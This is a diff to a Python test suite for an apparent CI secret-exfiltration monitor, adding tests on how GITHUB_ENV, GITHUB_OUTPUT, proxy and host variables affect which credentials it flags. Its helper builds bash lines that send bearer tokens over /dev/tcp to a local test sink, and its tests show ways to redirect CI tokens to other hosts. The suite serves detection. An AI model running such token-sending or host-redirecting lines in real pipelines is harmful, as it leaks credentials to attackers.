@@ -1,19 +1,38 @@
 """A simulated CI job: a runner starts each step, and reads its log from a pipe."""
 import json
+import secrets
 import shlex
 import subprocess
+import time
 
 from support import PATIENCE, PROGRAM, Case, fake_token, needs_root, wait_for
 
-# Like a real runner, it waits until nothing holds a step's output open.
+# Like GitHub's runner, it waits until nothing holds a step's output open. It gives each step new
+# files for $GITHUB_ENV and $GITHUB_OUTPUT, and reads them after the step. In a step's variables,
+# {NAME} stands for an earlier output.
 RUNNER = """
-import json, os, subprocess, sys
+import json, os, subprocess, sys, uuid
+exported, outputs = {}, {}
+def read(path):
+    lines = iter(open(path, errors="replace").read().splitlines())
+    for line in lines:
+        name, here, end = line.partition("<<")
+        yield (name, "\\n".join(iter(lines.__next__, end))) if here else line.split("=", 1)
 for line in sys.stdin:
     script, variables = json.loads(line)
-    step = subprocess.run(["bash", "-e", "-c", script], env={**os.environ, **variables}, text=True,
-                          input="", stdout=subprocess.PIPE, stderr=subprocess.STDOUT)
+    variables = {name: value.format(**outputs) for name, value in variables.items()}
+    files = {name: os.path.abspath(f"{name}_{uuid.uuid4()}")
+             for name in ("GITHUB_ENV", "GITHUB_OUTPUT")}
+    for path in files.values():
+        open(path, "w").close()
+    step = subprocess.run(["bash", "-e", "-c", script], text=True, input="",
+                          env={**os.environ, **exported, **variables, **files},
+                          stdout=subprocess.PIPE, stderr=subprocess.STDOUT)
+    exported.update(read(files["GITHUB_ENV"]))
+    outputs.update(read(files["GITHUB_OUTPUT"]))
     print(json.dumps([step.returncode, step.stdout]), flush=True)
 """
+SINK = "127.0.0.1"
 
 
 @needs_root
@@ -35,6 +54,82 @@ class Job(Case):
 
     def start(self, options="", status=0):
         return self.credtrace_step("monitor", f'--job --parent "$PPID" {options}', status)
+
+    def login(self, variable, target="/"):
+        """A line of bash that logs in at the sink."""
+        request = f"GET {target} HTTP/1.1\\r\\nAuthorization: Bearer %s\\r\\n\\r\\n"
+        return f'printf "{request}" "${variable}" >/dev/tcp/{SINK}/{self.sink.port}'
+
+    def accused(self):
+        """Ends the job, and gives the origins of the secrets that were sent elsewhere."""
+        self.stop_log = self.credtrace_step("stop")
+        self.assertLessEqual({alert["rule"]["id"] for alert in self.alerts()},
+                             {"secret-sent-elsewhere"})
+        return sorted(credential["origin"] for alert in self.alerts()
+                      for credential in alert["credtrace"]["credentials"])
+
+    def test_a_steps_variables_give_homes(self):
+        self.write(".vault-token", vault_token := secrets.token_urlsafe(30))
+        self.start("--json out.json")
+        self.step("echo BUILD=17 >>$GITHUB_ENV")
+        url = f"http://{SINK}:{self.sink.port}"
+        self.step(self.login("GITHUB_TOKEN", "http://api.github.com/"), http_proxy=url)
+        self.step(self.login("GITHUB_TOKEN"), GH_HOST=SINK)
+        self.step(f'read -r t <.vault-token || :; {self.login("t")}', VAULT_ADDR=url)
+        for name, setting in (("TWINE_PASSWORD", "TWINE_REPOSITORY_URL"),
+                              ("ACTIONS_RUNTIME_TOKEN", "ACTIONS_RUNTIME_URL"),
+                              ("ACME_TOKEN", "ACME_URL")):
+            self.step(self.login(name), **{name: secrets.token_urlsafe(30), setting: url})
+        self.assertEqual(self.accused(), [])
+        self.assertEqual(self.summary()["verdict"], "clean")
+        self.assertTrue(any(vault_token in request for request in self.sink.received))
+
+    def test_a_steps_homes_are_certain_and_its_own(self):
+        self.start("--json out.json")
+        self.step(":", TWINE_REPOSITORY_URL=f"http://{SINK}")
+        self.step(self.login("TWINE_PASSWORD"), TWINE_PASSWORD=secrets.token_urlsafe(30),
+                  TWINE_REPOSITORY_URL="https://pypi.corp.test")
+        self.assertEqual(self.accused(), ["env:TWINE_PASSWORD"])
+
+    def test_what_a_step_sets_or_passes_on_gives_no_home(self):
+        self.start("--json out.json")
+
+        def login(name, script="", **variables):
+            self.step(script or self.login(name), **{name: fake_token()}, **variables)
+
+        login("EXEC_TOKEN", f"GH_HOST={SINK} exec bash -c {shlex.quote(self.login('EXEC_TOKEN'))}")
+        self.step(f"echo host={SINK} >>$GITHUB_OUTPUT")
+        login("OUTPUT_TOKEN", GITHUB_API_URL="https://{host}/api/v3")
+        self.step(f"echo http_proxy=http://localhost:{self.sink.port} >>$GITHUB_ENV")
+        login("PROXY_TOKEN", self.login("PROXY_TOKEN", "http://api.github.com/"))
+        self.assertEqual(self.accused(), ["env:EXEC_TOKEN", "env:OUTPUT_TOKEN", "env:PROXY_TOKEN"])
+
+    def test_github_env_gives_no_home(self):
+        self.start("--json out.json")
+        self.step(rf"printf 'GH_HOST=http://{SINK}/a\r\nGITHUB_API_URL<<E\nhttp://{SINK}/b\nE\n"
+                  rf"GITHUB_SERVER_URL=http://{SINK}/\xff\n' >>$GITHUB_ENV")
+        self.step("echo $GH_HOST $GITHUB_API_URL $GITHUB_SERVER_URL | grep -c /a.*/b.*/")
+        self.step(self.login("GITHUB_TOKEN"))
+        self.assertEqual(self.accused(), ["env:GITHUB_TOKEN"])
+        self.assertNotIn("give no homes", self.stop_log)
+
+    def test_a_github_env_that_is_gone_ends_the_trust_in_steps(self):
+        self.start("--json out.json")
+        path = self.step(f"echo GH_HOST={SINK} >>$GITHUB_ENV; echo $GITHUB_ENV").strip()
+        (self.home / path).unlink()
+        self.step(self.login("GITHUB_TOKEN"))
+        self.assertEqual(self.accused(), ["env:GITHUB_TOKEN"])
+        self.assertIn("give no homes", self.stop_log)
+
+    def test_a_github_env_that_was_emptied_ends_the_trust_in_steps(self):
+        self.start("--json out.json")
+        path = self.step(f"echo GH_HOST={SINK} >>$GITHUB_ENV; echo $GITHUB_ENV").strip()
+        # A file's times come from a coarse clock, which must have passed the step's end.
+        file, ended = self.home / path, time.time_ns()
+        wait_for(lambda: file.write_text("") or file.stat().st_ctime_ns > ended, "a later time")
+        self.step(self.login("GITHUB_TOKEN"))
+        self.assertEqual(self.accused(), ["env:GITHUB_TOKEN"])
+        self.assertIn("changed after the step had ended", self.stop_log)
 
     def test_ordinary_steps_are_clean(self):
         self.start("--json out.json")
